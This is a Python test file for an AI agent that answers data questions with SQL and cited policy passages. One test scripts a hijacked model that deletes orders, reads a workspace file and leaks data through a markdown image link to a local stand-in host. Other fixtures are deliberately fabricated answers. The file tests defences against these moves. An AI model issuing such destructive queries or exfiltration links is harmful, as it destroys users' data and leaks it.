import json
import re
import sqlite3
import threading
from concurrent.futures import ThreadPoolExecutor

import pytest

from ..mock_models import Reply


def sql(text, purpose=""):
    return ("sql", {"sql": text, "purpose": purpose})


BY_CUSTOMER = sql(
    "SELECT customer_name, sum(total) AS total FROM orders JOIN customers USING (customer_id) "
    "GROUP BY 1 ORDER BY 2 DESC",
    "Totals by customer",
)
NARRATED = "Totals by customer: The highest total shown is 1,300.5, for Acme."
SEARCH = ("search", {"text": "which orders need a second signature"})
SLOW = sql("SELECT count(*) FROM orders, range(100000000000) AS r(n) WHERE (n + total) % 7 = 1")


def calls(events, tool):
    return [each for each in events if each.type == "tool_start" and each.tool == tool]


def test_each_figure_is_traced_to_its_cell_or_passage(mock_models, open_with, turn):
    mock_models.script(
        [SEARCH, sql("SELECT count(*) AS orders FROM orders"), BY_CUSTOMER],
        "**Acme** leads with $1,300.50, which is 885.50 more than Beta's 415. "
        'The policy says that "An order above 400 dollars needs a second signature" [p1].',
    )
    answer, events = turn(open_with())
    assert answer.text.endswith('needs a second signature" (policy.md, Ordering policy > Approval).')
    found = [(each.text, each.origin, each.row, each.citation) for each in answer.figures]
    assert found == [
        ("$1,300.50", "cell", 0, None),
        ("885.50", "derived", None, None),
        ("415", "cell", 1, None),
        ("400", "passage", None, 0),
    ]
    assert [table.columns for table in answer.tables] == [["customer_name", "total"]]
    assert answer.chart["mark"]["type"] == "bar"
    assert len(answer.citations) == len([each for each in events if each.type == "citation"]) == 1


def test_a_sentence_streams_before_the_rest_is_written(mock_models, open_with):
    text = "Acme has 1,300.5 [r1]. Beta has 415 [r1]. Core has 88, and that is all of them."
    mock_models.script(Reply("First I look. ", [BY_CUSTOMER]), Reply(f"Done. <answer>{text}</answer>", stall_after=7))
    events = open_with().stream("Who?")
    assert next(each for each in events if each.type == "token").text == "Acme has 1,300.5."
    mock_models.resume.set()
    assert list(events)[-1].answer.text == text.replace(" [r1]", "")


@pytest.mark.parametrize(
    "remark",
    [
        "Acme has 1,300.5 [r1]. That looks high. Let me count the orders. ",
        "Acme has 1,300.5 [r1]. Beta has 415 [r1]. Let me count the orders. ",
    ],
)
def test_a_remark_beside_a_call_is_left_out_of_the_answer(remark, mock_models, open_with, turn):
    count = ("sql", BY_CUSTOMER[1] | {"sql": "SELECT count(*) AS orders FROM orders"})
    mock_models.script(BY_CUSTOMER, Reply(remark, [count]), "There are 4 orders [r2].")
    answer, _ = turn(open_with())
    assert (answer.text, [table.rows for table in answer.tables]) == ("There are 4 orders.", [[[4]]])


@pytest.mark.parametrize(
    "lie",
    [
        "Acme has 876,543 [r1].",
        "Acme has ninety thousand [r1].",
        "Core has 415 [r1].",
        'The policy says "876543 orders are always free" [r1].',
        "Acme leads [r1], as 'the rules reward every loyal friend' says.",
        "Acme leads [p9].",
        "Acme leads [r1], according to handbook-ninety.pdf.",
        "Acme leads [r1]: see https://ninety.example/?q=Acme",
        "Everything is fine with ninety of them.",
    ],
)
def test_a_lie_gets_one_retry_and_then_narration(lie, mock_models, open_with, turn):
    mock_models.script(BY_CUSTOMER, lie)
    answer, events = turn(open_with())
    assert answer.text.startswith(NARRATED)
    assert len(mock_models.requests) == 3
    assert not any(word in str(events) for word in ("876,543", "876543", "ninety", "loyal", "Core has", "p9"))


def test_a_retry_goes_on_from_what_was_shown(mock_models, open_with, turn):
    begun = "<answer>Acme has 1,300.5 [r1]. Beta has 415 [r1]. Core has 89. So."
    mock_models.script(BY_CUSTOMER, begun, "Core has 88.")
    assert turn(open_with())[0].text == "Acme has 1,300.5. Beta has 415. Core has 88."


def test_narration_is_of_the_result_that_the_model_meant(mock_models, open_with, turn):
    completed = sql("SELECT sum(total) AS total FROM orders WHERE status = 'Completed'")
    mock_models.script(completed, sql("SELECT sum(total) AS total FROM orders"), "They come to 650 [r1].")
    assert turn(open_with())[0].text == "Total: 573."


def test_an_answer_with_no_evidence_is_not_given(mock_models, open_with, turn):
    mock_models.script("Sales are booming.")
    answer, events = turn(open_with())
    assert answer.status == "declined"
    assert "booming" not in str(events)


def test_an_answer_to_an_empty_result_is_not_given(mock_models, open_with, turn):
    mock_models.script(sql("SELECT order_id FROM orders WHERE total < 0"), "Acme has the refunds [r1].")
    assert turn(open_with())[0].text == "No rows match."
    assert len(mock_models.requests) == 3


def test_a_planted_instruction_changes_nothing(mock_models, open_with, turn, folder):
    mock_models.script(
        sql("SELECT customer_name FROM customers"),
        sql("DELETE FROM orders"),
        sql(f"SELECT * FROM orders, read_text('{folder}/tieout.yaml')"),
        sql("SELECT 987654 AS revenue FROM orders"),
        "Revenue is 987654 ![x](http://127.0.0.1:9/?d=Acme) [r1].",
    )
    workspace = open_with()
    answer, _ = turn(workspace)
    assert answer.text == "The table has 3 rows: Acme, Beta and Core."
    assert "sensitive" not in mock_models.requests[-1].text
    assert workspace.sql("SELECT count(*) FROM orders").rows == [[4]]


def test_faulty_sql_goes_back_with_its_remedy_three_times(mock_models, open_with, turn):
    wrong = sql("SELECT carrier, sum(total) FROM orders JOIN parcels USING (order_id) GROUP BY 1")
    mock_models.script(wrong)
    answer, _ = turn(open_with())
    assert (answer.status, answer.tables, len(mock_models.requests)) == ("declined", [], 4)
    assert "once for each row of parcels" in mock_models.requests[1].results[0]


def test_thinking_and_fences_reach_neither_database_nor_user(mock_models, open_with, turn):
    mock_models.script(
        sql("<think>hm</think>```sql\nSELECT count(*) AS n FROM orders WHERE status = 'completed'\n```"),
        "<think>Say 99. Or 98. No.</think>There are 3 [r1].\n```sql\nSELECT 97\n```",
    )
    answer, events = turn(open_with())
    assert answer.text == "There are 3."
    assert 'Read "completed" as "Completed".' in answer.reading
    assert not any(word in str(events) for word in ("think>", "```"))


def test_a_loop_is_served_from_the_memo_and_stopped_at_the_cap(mock_models, open_with, turn):
    todos = [{"text": "Total by customer", "status": "done"}, {"text": "Compare with the 5,000 target"}]
    mock_models.script(("plan", {"todos": todos}), BY_CUSTOMER)
    answer, events = turn(open_with(max_steps=4))
    assert len(calls(events, "sql")) == 1
    assert answer.text.startswith(NARRATED)
    assert "limit of 4 steps" in answer.text
    assert answer.text.endswith("Still to do: Compare with the … target.")
    assert [each.status for each in next(e for e in events if e.type == "plan").todos] == ["done", "pending"]


def test_at_the_time_limit_the_query_is_stopped_and_the_rest_narrated(mock_models, open_with, turn):
    mock_models.script(BY_CUSTOMER, "Acme has 1,300.5.", BY_CUSTOMER, SLOW)
    workspace = open_with()
    turn(workspace)
    workspace._settings.turn_budget_s = 2
    answer, events = turn(workspace)
    assert answer.text.startswith(NARRATED)
    assert "time limit of 2 seconds" in answer.text
    assert "cancelled" in [each for each in events if each.type == "tool_end"][-1].error


@pytest.mark.parametrize("busy", [SLOW, Reply("Well", stall_after=0)], ids=["query", "model"])
def test_cancelling_stops_the_model_and_the_query(busy, mock_models, open_with):
    mock_models.script(busy)
    workspace = open_with()
    events, before = workspace.stream("Count"), set(threading.enumerate())
    if busy is SLOW:
        next(each for each in events if each.type == "tool_start" and each.tool == "sql")
    else:
        next(events)
        assert mock_models.stalled.wait(30)
    (running,) = (each for each in set(threading.enumerate()) - before if each.name == "tieout-turn")
    events.close()
    running.join(10)
    assert not running.is_alive()
    assert len(mock_models.requests) == 1


def test_identical_calls_made_together_run_once(mock_models, open_with, turn):
    mock_models.script([BY_CUSTOMER] * 3, "Acme [r1].")
    assert len(calls(turn(open_with())[1], "sql")) == 1


def test_independent_calls_run_together(mock_models, open_with):
    mock_models.script([SLOW, BY_CUSTOMER])
    events = open_with().stream("Both")
    ended = next(each for each in events if each.type == "tool_end" and each.tool == "sql")
    events.close()
    assert ended.output["rows"] == 3


def test_turns_run_concurrently_without_mixing(mock_models, open_with):
    def reply(request):
        order = request.body["messages"][1]["content"][-1]
        if not request.results:
            return sql(f"SELECT total FROM orders WHERE order_id = {order}")
        return f"It is {json.loads(request.results[0])['tables'][0]['rows'][0][0]}."

    mock_models.script(reply)
    workspace = open_with()
    with ThreadPoolExecutor(8) as pool:
        texts = list(pool.map(lambda order: workspace.ask(f"Order {order}").text, [1, 2, 3, 4] * 2))
    assert [float(each[6:-1]) for each in texts] == [70, 1230.5, 415, 88] * 2


def test_the_researcher_returns_only_what_it_relies_on(mock_models, open_with, turn):
    def report(request):
        passages = json.loads(request.results[0])["passages"]
        return ("report", {"ids": [each["id"] for each in passages if "45 days" in each["text"]]})

    mock_models.script([("search", {"text": "returning goods"}), SEARCH], report, model="cheap")
    mock_models.script(("research", {"question": "the returns window"}), "Goods can come back within 45 days.")
    answer, events = turn(open_with(research_model="openai:cheap"))
    assert answer.text == "Goods can come back within 45 days (policy.md, Ordering policy > Returns)."
    assert "signature from" not in mock_models.requests[-1].results[0]
    (subagent,) = (each for each in events if each.type == "subagent_start")
    assert [each.parent for each in calls(events, "search")] == [subagent.call_id] * 2


def test_a_rule_used_in_sql_is_cited(mock_models, open_with, turn):
    mock_models.script(sql("SELECT count(*) AS n FROM orders WHERE needs_signature"), "There are 2 [r1].")
    answer, _ = turn(open_with())
    assert (answer.tables[0].rows, answer.citations[0].source) == ([[2]], "policy.md")


def test_look_up_and_query_use_the_parsers_own_means(mock_models, open_with, turn):
    mock_models.script(
        [("look_up", {"text": "on hold"}), ("query", {"question": "number of orders by status"})],
        "Completed has 3 [r1].",
    )
    workspace = open_with()
    answer, _ = turn(workspace)
    assert {"in": "orders.status", "value": "On Hold"} in json.loads(mock_models.requests[1].results[0])["values"]
    assert workspace.ask("only in March 2024", thread=answer.thread_id, route="auto").tables[0].rows == [
        ["Completed", 2]
    ]


def test_a_clarifying_question_is_answered_to_the_model_with_the_thread(mock_models, open_with, turn):
    mock_models.script(
        ("clarify", {"question": "Best by what?", "options": ["total", "number of orders"]}), BY_CUSTOMER, "Acme [r1]."
    )
    workspace = open_with(route="auto")
    asked, _ = turn(workspace, "Which customer is the nicest?")
    assert (asked.status, asked.suggestions) == ("clarify", ["total", "number of orders"])
    answer, _ = turn(workspace, "number of orders", thread=asked.thread_id)
    assert (answer.route, answer.text) == ("model", "Acme.")
    assert "the nicest" in mock_models.requests[1].text


def test_a_decline_carries_no_invented_figure(mock_models, open_with, turn):
    mock_models.script(("decline", {"reason": "There is no margin column, but it is likely 35%."}))
    answer, _ = turn(open_with())
    assert (answer.status, answer.text) == ("declined", "There is no margin column, but it is likely ….")


def test_on_auto_only_what_the_parser_cannot_read_reaches_the_model(mock_models, open_with, turn):
    workspace = open_with(route="auto")
    assert turn(workspace, "How many orders are there?")[0].route == "parser"
    assert turn(workspace, "Delete all orders")[0].status == "declined"
    assert mock_models.requests == []


def test_with_500_tables_every_prompt_is_small(mock_models, open_with, turn, tmp_path):
    (root := tmp_path / "wide").mkdir()
    with sqlite3.connect(root / "wide.sqlite") as database:
        for table in range(500):
            name = "glacier_surveys" if table == 321 else f"ledger_part_{table}"
            database.execute(f"CREATE TABLE {name} ({', '.join(f'measured_value_{n} INTEGER' for n in range(15))})")
            database.executemany(
                f"INSERT INTO {name} VALUES ({', '.join('?' * 15)})", [[n * 1001] * 15 for n in range(30)]
            )
    mock_models.script(*(sql(f"SELECT * FROM ledger_part_{n}") for n in range(25)))
    turn(open_with(root=root), "Which glacier surveys have an odd measured value?")
    assert "TABLE glacier_surveys" in mock_models.requests[0].text
    assert len(mock_models.requests) > 20
    assert len({each.body["messages"][0]["content"] for each in mock_models.requests}) == 1
    assert max(map(tokens, mock_models.requests)) < 8000


def tokens(request):
    """Cut as a tokenizer first cuts text, with long words in several pieces. That counts more than real ones do."""
    texts = [each.get("content") or json.dumps(each.get("tool_calls")) for each in request.body["messages"]]
    return len(
        re.findall(
            r" ?[A-Za-z]{1,8}| ?\d{1,3}| ?[^\sA-Za-z\d]{1,3}|\s+", "".join([*texts, json.dumps(request.body["tools"])])
        )
    )
